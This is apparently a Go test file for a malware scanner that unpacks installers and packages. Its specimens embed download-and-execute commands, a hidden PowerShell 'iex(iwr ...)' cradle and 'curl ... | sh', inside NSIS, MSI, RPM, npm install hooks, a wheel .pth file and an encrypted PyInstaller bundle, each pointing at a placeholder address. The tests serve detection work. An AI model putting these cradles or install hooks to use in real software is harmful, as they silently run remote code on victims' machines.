package container

import (
	"crypto/aes"
	"crypto/cipher"
	"fmt"
	"slices"
	"strings"
	"testing"

	"tribunal/shared/coverage"
	"tribunal/shared/detect"
	"tribunal/specimens/documents"
	"tribunal/specimens/installers"
	"tribunal/specimens/packages"
)

// hookCommand only names a reserved address, in the words with which a downloader would.
const hookCommand = "powershell -nop -w hidden -c iex(iwr " + hiddenAddress + ")"

func TestWhatAnInstallerRunsIsWeighedAsCode(t *testing.T) {
	const runFunction = 281
	script := installers.Code("exec", fmt.Sprintf("import os\nos.system('%s')", hookCommand))
	for name, data := range map[string]string{
		"nsis": installers.Program(installers.NSIS(hookCommand, "rates")),
		"msi":  documents.Installer("", documents.CustomAction{Action: "Start", Type: 34, Source: "TARGETDIR", Target: hookCommand}),
		"msi script": documents.Installer(fmt.Sprintf(scripts["vbscript"], hiddenAddress),
			documents.CustomAction{Action: "Start", Type: 6, Source: "Data"}),
		"rpm":         installers.RPM("curl -s "+hiddenAddress+" | sh", "rates"),
		"autoit":      installers.Program(installers.AutoIt("EA06", ">>>AUTOIT SCRIPT<<<", installers.AutoItCall(runFunction, hookCommand), false)),
		"pyinstaller": installers.Program(installers.PyInstaller(installers.Entry{Kind: "s", Name: "main", Content: script})),
		"7z":          installers.Program(";!@Install@!UTF-8!\nRunProgram=\"hidcon:" + hookCommand + "\"\n;!@InstallEnd@!" + carriers()["7z member"]("rates")),
		"nested npm":  zipOf("a.zip", zipOf("package/package.json", `{"scripts": {"install": "npm run more", "more": "`+hookCommand+`"}}`), "note.txt", ordinaryWords),
		"wheel":       zipOf("a-1.dist-info/METADATA", "Name: a\n", "a.pth", "import os; os.system('"+hookCommand+"')\n"),
	} {
		if got := examine(t, readers(), data); !got.isFound || !got.looksHostile || got.hasGap {
			t.Errorf("%s: %+v", name, got)
		}
		if !slices.ContainsFunc(open(t, defaultLimits, data).Traits, func(trait detect.Trait) bool { return trait.ID == "package.runs_at_installation" }) {
			t.Errorf("%s is not said to run anything", name)
		}
	}
}

func TestAHookAloneIsNoAlarm(t *testing.T) {
	data := zipOf("package/package.json", `{"scripts": {"postinstall": "node install.js"}}`, "package/install.js", "console.log('rates');\n")
	if got := examine(t, readers(), data); got.looksHostile || got.hasGap {
		t.Errorf("%+v", got)
	}
}

func TestTheFileThatAHookRunsGetsAPackBeforeOtherScripts(t *testing.T) {
	bounds := defaultLimits
	bounds.quiet = 2
	out := open(t, bounds, zipOf("package/a.js", "console.log(1);\n", "package/b.js", "console.log(2);\n", "package/lib/setup.js", "console.log(3);\n",
		"package/package.json", `{"scripts": {"postinstall": "node lib/setup"}}`))
	if got, want := childPaths(out), []string{"npm commands", "package/lib/setup.js"}; !slices.Equal(got, want) {
		t.Errorf("got %q, want %q", got, want)
	}
}

func TestAnAddressInAnMSIDoesNotRunOnIntoTheNextString(t *testing.T) {
	file := fileOf(t, documents.Installer("", documents.CustomAction{Action: "Note", Type: 51, Source: "HELP", Target: hiddenAddress},
		documents.CustomAction{Action: "Following", Type: 19}))
	packed := newTree(t.Context(), file, defaultLimits, readers())
	var addresses []string
	for _, sighting := range packed.scan(packed.root).indicators {
		if isAddress(sighting) {
			addresses = append(addresses, sighting.Value)
		}
	}
	if !slices.Equal(addresses, []string{hiddenAddress}) {
		t.Errorf("got %q", addresses)
	}
}

func TestPyInstallersOwnKeyOpensItsModules(t *testing.T) {
	const key, counter = "0123456789abcdef", "the counter: 16."
	stored := []byte(wrappings["zlib"](installers.Code("system", hookCommand)))
	cipher.NewCTR(must(aes.NewCipher([]byte(key))), []byte(counter)).XORKeyStream(stored, stored)
	modules := installers.Entry{Kind: "z", Name: "PYZ.pyz", Content: installers.Modules(counter + string(stored))}
	withKey := installers.PyInstaller(modules, installers.Entry{Kind: "m", Name: "pyimod00_crypto_key", Content: installers.Code("print", key)})
	if got := examine(t, readers(), installers.Program(withKey)); !got.isFound || got.hasGap {
		t.Errorf("with its key: %+v", got)
	}
	if got := examine(t, readers(), installers.Program(installers.PyInstaller(modules))); !got.hasGap {
		t.Errorf("without it: %+v", got)
	}
}

func TestAnInstallerThatIsCutOffGivesItsScriptAndAGap(t *testing.T) {
	data := installers.Program(installers.NSIS(hookCommand, strings.Repeat(ordinaryWords, 20)))
	if got := examine(t, readers(), data[:len(data)-500]); !got.isFound || !got.hasGap {
		t.Errorf("%+v", got)
	}
}

func TestProgramsPastTheQuotaAreReadWithoutAPack(t *testing.T) {
	plain := func(company string) string { return string(packages.PE{Company: company}.Bytes()) }
	hostile := string(packages.PE{Sections: []packages.Section{{Name: ".data", Data: []byte(hookCommand + strings.Repeat("\x00\x01\x02", 200)), Characteristics: packages.Data}}}.Bytes())
	data := zipOf("a.exe", plain("A"), "b.exe", plain("B"), "c.exe", hostile, "d.exe", plain("D"))
	bounds := defaultLimits
	bounds.programs = 1
	if out := open(t, bounds, data); len(out.Gaps) > 0 || !slices.Contains(childPaths(out), "c.exe") || slices.Contains(childPaths(out), "b.exe") {
		t.Errorf("children %q, gaps %q", childPaths(out), out.Unseen)
	}
	bounds.code = 2 * leastProgramCost
	if out := open(t, bounds, data); len(out.Gaps) != 1 || out.Gaps[0].Cause != coverage.Limit || out.Gaps[0].Path[0] != "d.exe" {
		t.Errorf("past the limit of code: %q", out.Unseen)
	}
}
